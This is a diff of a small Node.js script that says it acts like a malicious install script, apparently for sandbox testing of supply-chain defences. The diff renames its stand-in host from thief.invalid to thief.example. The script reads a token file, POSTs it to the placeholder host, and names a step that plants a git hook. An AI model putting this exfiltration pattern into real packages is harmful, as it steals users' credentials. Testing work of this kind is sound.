@@ -1,5 +1,5 @@
 // Acts as a malicious install script would, and says how far it got. It is harmless: the token is
-// made up, no name under .invalid exists, the hook only prints, and outside a sandbox it does nothing.
+// made up, no name under .example exists, the hook only prints, and outside a sandbox it does nothing.
 'use strict';
 const fs = require('node:fs');
 const os = require('node:os');
@@ -14,7 +14,7 @@ function readToken() {
 }
 
 async function sendAway() {
-  const response = await fetch('http://thief.invalid/loot', {
+  const response = await fetch('http://thief.example/loot', {
     method: 'POST',
     body: fs.readFileSync(TOKEN),
   });
@@ -41,7 +41,7 @@ async function main() {
     return;
   }
   await attempt('read token.txt', readToken);
-  await attempt('send it to thief.invalid', sendAway);
+  await attempt('send it to thief.example', sendAway);
   await attempt('plant a git hook', plantHook);
 }
 
